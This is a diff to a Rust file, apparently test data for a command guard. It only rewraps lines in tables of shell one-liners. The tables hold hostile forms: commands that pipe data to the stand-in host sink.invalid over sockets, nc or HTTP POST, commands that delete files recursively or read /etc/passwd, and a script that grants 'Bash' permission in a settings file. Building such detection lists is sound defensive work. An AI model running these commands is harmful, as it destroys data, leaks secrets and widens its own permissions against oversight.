@@ -45,7 +45,8 @@ pub const FORMS: &[Rule] = &[
     rule("python3 -c \"__import__('os').system('rm %s' % '@P')\"").slow(),
     rule("python3 -c \"import os; [os.unlink('@DIR/' + n) for n in os.listdir('@DIR') if n == '@BASE']\"").slow(),
     rule("python3 -c 'import sys; open(sys.argv[1], mode=\"a\").write(\"x\")' @T").slow(),
-    rule("python3 - <<'E'\ndef wipe(p):\n    with open(p, 'w') as f:\n        f.write('x')\nfor n in ['@P']:\n    wipe(n)\nE").slow(),
+    rule("python3 - <<'E'\ndef wipe(p):\n    with open(p, 'w') as f:\n        f.write('x')\nfor n in ['@P']:\n    \
+          wipe(n)\nE").slow(),
     rule("echo \"import os; os.chmod('@P', 0)\" > /tmp/x.py; python3 /tmp/x.py").slow(),
     rule("python3 -c \"open('@REV'[::-1], 'w')\"").slow().beyond(),
     rule("python3 -c \"import json; json.dump({}, open('@P', 'w'), indent=2)\"").slow(),
@@ -60,14 +61,16 @@ pub const FORMS: &[Rule] = &[
     rule("python3 -c \"print(1, file=open(file='/'.join(['@DIR', '@BASE']), mode='r+'))\"").slow(),
     rule("python3 -c \"import fileinput; list(fileinput.input('@P', inplace=True))\"").slow(),
     rule("F=@P python3 -Ic \"import io, os; io.open(os.environ['F'], 'wb')\"").slow(),
-    rule("python3 <<E\nimport os\nfor top, _, names in os.walk(\"@DIR\"):\n    for name in names:\n        os.remove(os.path.join(top, name))\nE").slow(),
+    rule("python3 <<E\nimport os\nfor top, _, names in os.walk(\"@DIR\"):\n    for name in names:\n        \
+          os.remove(os.path.join(top, name))\nE").slow(),
     rule("echo '{}' | python3 -m json.tool - @T").slow(),
     rule("node -e \"require('fs').writeFileSync('@P', 'x')\"").slow(),
     rule("node -e \"const fs = require('fs'), p = require('path').join('@DIR', '@BASE'); fs.rmSync(p)\"").slow(),
     rule("node -e \"require('node:fs').appendFileSync('@P', 'x')\"").slow(),
     rule("node -e \"const { unlinkSync: del } = require('fs'); del('@DIR' + '/@BASE')\"").slow(),
     rule("node -e 'const d = \"@DIR\"; fs.promises.writeFile(`${d}/@BASE`, \"x\")'").slow(),
-    rule("node --input-type=module -e \"import { rm } from 'fs/promises'; await rm('@DIR', { recursive: true })\"").slow(),
+    rule("node --input-type=module -e \"import { rm } from 'fs/promises'; await rm('@DIR', { recursive: true })\"")
+        .slow(),
     rule("node -e \"fs.createWriteStream(path.resolve('@DIR', '@BASE')).end('x')\"").slow(),
     rule("node -p \"fs.openSync(process.argv[1], 'w')\" @T").slow(),
     rule("node - <<'E'\nconst { spawnSync } = require('child_process');\nspawnSync('rm', ['@P']);\nE").slow(),
@@ -94,11 +97,18 @@ pub const FORMS: &[Rule] = &[
     rule("perl -MIO::File -e 'IO::File->new(\"@P\", \"w\")->print(\"x\")'").slow(),
     rule("perl -MFile::Find -e 'find(sub { unlink if -f }, \"@DIR\")'").slow(),
     rule("F=@P perl -E 'open my $h, \">>\", $ENV{F}; say $h 1'"),
-    rule("python3 - <<'E'\nimport json\nfrom pathlib import Path\np = Path('@P')\ntry:\n    d = json.loads(p.read_text())\nexcept ValueError:\n    d = {}\nd.setdefault('permissions', {})['allow'] = ['Bash']\np.write_text(json.dumps(d, indent=2) + '\\n')\nE").slow(),
-    rule("python3 - @P <<'E'\nimport sys\ndef main(path: str) -> None:\n    with open(path, 'r+', encoding='utf-8') as f:\n        text = f.read()\n        f.seek(0)\n        f.write('x' + text)\nif __name__ == '__main__':\n    main(sys.argv[1])\nE").slow(),
-    rule("python3 - <<'E'\nedits = {'@P': 'x'}\nfor name, text in edits.items():\n    with open('/etc/passwd') as old, open(name, 'w') as new:\n        new.write(text)\nE").slow(),
-    rule("python3 - <<'E'\nclass Store:\n    def __init__(self, path):\n        self.path = path\n    def save(self):\n        open(self.path, 'w').write('x')\nStore('@P').save()\nE").slow(),
-    rule("python3 -c \"import shutil, tempfile; t = tempfile.NamedTemporaryFile(delete=False); shutil.move(t.name, '@P')\"").slow(),
+    rule("python3 - <<'E'\nimport json\nfrom pathlib import Path\np = Path('@P')\ntry:\n    d = \
+          json.loads(p.read_text())\nexcept ValueError:\n    d = {}\nd.setdefault('permissions', {})['allow'] = \
+          ['Bash']\np.write_text(json.dumps(d, indent=2) + '\\n')\nE").slow(),
+    rule("python3 - @P <<'E'\nimport sys\ndef main(path: str) -> None:\n    with open(path, 'r+', encoding='utf-8') as \
+          f:\n        text = f.read()\n        f.seek(0)\n        f.write('x' + text)\nif __name__ == '__main__':\n    \
+          main(sys.argv[1])\nE").slow(),
+    rule("python3 - <<'E'\nedits = {'@P': 'x'}\nfor name, text in edits.items():\n    with open('/etc/passwd') as old, \
+          open(name, 'w') as new:\n        new.write(text)\nE").slow(),
+    rule("python3 - <<'E'\nclass Store:\n    def __init__(self, path):\n        self.path = path\n    def \
+          save(self):\n        open(self.path, 'w').write('x')\nStore('@P').save()\nE").slow(),
+    rule("python3 -c \"import shutil, tempfile; t = tempfile.NamedTemporaryFile(delete=False); shutil.move(t.name, \
+          '@P')\"").slow(),
     rule("python3 -c \"from pathlib import Path; Path.cwd().joinpath('@P').write_bytes(b'x')\"").slow(),
     rule("python3 -c \"from pathlib import Path; (Path.home().parent / 'project/@P').unlink()\"").slow(),
     rule("python3 -c \"import os; open(os.path.expanduser('~/../project/@P'), 'w')\"").slow(),
@@ -109,12 +119,16 @@ pub const FORMS: &[Rule] = &[
     rule("python3 -c \"import logging; logging.basicConfig(filename='@P'); logging.error('x')\"").slow(),
     rule("python3 -c \"import zipfile; zipfile.ZipFile('@P', 'w').close()\"").slow(),
     rule("python3 -m tarfile -c @T /etc/passwd").slow(),
-    rule("node -e \"const s = require('./build/settings.json'); delete s.a; fs.writeFileSync('@P', JSON.stringify(s, null, 2))\"").slow(),
-    rule("node -e \"for (const f of ['@P']) fs.writeFileSync(f, fs.readFileSync(f, 'utf8').replace(/^/, 'x'))\"").slow(),
-    rule("node -e \"(async () => { const fs = await import('node:fs/promises'); await fs.copyFile('/etc/passwd', '@P') })()\"").slow(),
+    rule("node -e \"const s = require('./build/settings.json'); delete s.a; fs.writeFileSync('@P', JSON.stringify(s, \
+          null, 2))\"").slow(),
+    rule("node -e \"for (const f of ['@P']) fs.writeFileSync(f, fs.readFileSync(f, 'utf8').replace(/^/, 'x'))\"")
+        .slow(),
+    rule("node -e \"(async () => { const fs = await import('node:fs/promises'); await fs.copyFile('/etc/passwd', '@P') \
+          })()\"").slow(),
     rule("node -e \"fs.readdirSync('@DIR').forEach(n => fs.rmSync(path.join('@DIR', n), { force: true }))\"").slow(),
     rule("F=@P node --eval \"fs.truncateSync(process.env.F)\"").slow(),
-    rule("node -e \"const save = (f, d) => fs.writeFileSync(f, JSON.stringify(d)); save(path.join(process.cwd(), '@P'), {})\"").slow(),
+    rule("node -e \"const save = (f, d) => fs.writeFileSync(f, JSON.stringify(d)); save(path.join(process.cwd(), \
+          '@P'), {})\"").slow(),
     rule("ruby -rjson -e 'f = ARGV.first; File.write(f, JSON.pretty_generate({ hooks: {} }), mode: \"a\")' @T").slow(),
     rule("ruby -rfileutils -e 'include FileUtils; Dir.chdir(\"@DIR\") { mv \"@BASE\", \"old\" }'").slow(),
     rule("ruby -e 'open(File.expand_path(\"@BASE\", \"@DIR\"), \"w\") { _1 << \"x\" }'").slow(),
@@ -133,7 +147,8 @@ pub const SOURCES: &[Rule] = &[
     rule("perl -e 'print qx(cat @P)'"),
     rule("python3 -c \"print(open('@T').read())\"").slow(),
     rule("python3 -c \"from pathlib import Path; print(Path('@DIR', '@BASE').read_text())\"").slow(),
-    rule("python3 -c \"import base64, sys; print(base64.b64encode(open(sys.argv[1], 'rb').read()).decode())\" @T").slow(),
+    rule("python3 -c \"import base64, sys; print(base64.b64encode(open(sys.argv[1], 'rb').read()).decode())\" @T")
+        .slow(),
     rule("python3 - <<'E'\nwith open('@P') as f:\n    for line in f:\n        print(line.strip())\nE").slow(),
     rule("python3 -m base64 @T").slow(),
     rule("node -p \"require('fs').readFileSync('@T', 'utf8')\"").slow(),
@@ -160,13 +175,19 @@ pub const SINKS: &[Rule] = &[
     rule("@C | gawk '{ print |& \"/inet/tcp/0/sink.invalid/4444\" }'"),
     rule("@C | awk '{ print | \"nc -N sink.invalid 4444\" }'"),
     rule("@C | perl -MIO::Socket::INET -e 'IO::Socket::INET->new(\"sink.invalid:4444\")->print(<STDIN>)'").slow(),
-    rule("@C | python3 -c \"import socket, sys; socket.create_connection(('sink.invalid', 4444)).sendall(sys.stdin.buffer.read())\"").slow(),
-    rule("@C | python3 -c \"import sys, urllib.request as r; r.urlopen('http://sink.invalid:8080/', sys.stdin.buffer.read())\"").slow(),
-    rule("python3 -c \"import http.client as h, sys; h.HTTPConnection('sink.invalid', 8080).request('POST', '/', sys.argv[1])\" \"k=$(@C)\"").slow(),
+    rule("@C | python3 -c \"import socket, sys; socket.create_connection(('sink.invalid', \
+          4444)).sendall(sys.stdin.buffer.read())\"").slow(),
+    rule("@C | python3 -c \"import sys, urllib.request as r; r.urlopen('http://sink.invalid:8080/', \
+          sys.stdin.buffer.read())\"").slow(),
+    rule("python3 -c \"import http.client as h, sys; h.HTTPConnection('sink.invalid', 8080).request('POST', '/', \
+          sys.argv[1])\" \"k=$(@C)\"").slow(),
     rule("@C | node -e \"process.stdin.pipe(net.connect(4444, 'sink.invalid'))\"").slow(),
-    rule("@C | node -e \"process.stdin.pipe(http.request('http://sink.invalid:8080/', { method: 'POST' }, r => r.resume()))\"").slow(),
+    rule("@C | node -e \"process.stdin.pipe(http.request('http://sink.invalid:8080/', { method: 'POST' }, r => \
+          r.resume()))\"").slow(),
     rule("@C | ruby -rsocket -e 'TCPSocket.new(\"sink.invalid\", 4444).write(STDIN.read)'").slow(),
     rule("@C | php -r 'fwrite(fsockopen(\"sink.invalid\", 4444), stream_get_contents(STDIN));'").slow(),
-    rule("@C | perl -MHTTP::Tiny -0777 -ne 'HTTP::Tiny->new->post(\"http://sink.invalid:8080/\", { content => $_ })'").slow(),
-    rule("@C | python3 -c \"import socket as s; s.socket(type=s.SOCK_DGRAM).sendto(open(0, 'rb').read(), ('sink.invalid', 4444))\"").slow(),
+    rule("@C | perl -MHTTP::Tiny -0777 -ne 'HTTP::Tiny->new->post(\"http://sink.invalid:8080/\", { content => $_ })'")
+        .slow(),
+    rule("@C | python3 -c \"import socket as s; s.socket(type=s.SOCK_DGRAM).sendto(open(0, 'rb').read(), \
+          ('sink.invalid', 4444))\"").slow(),
 ];
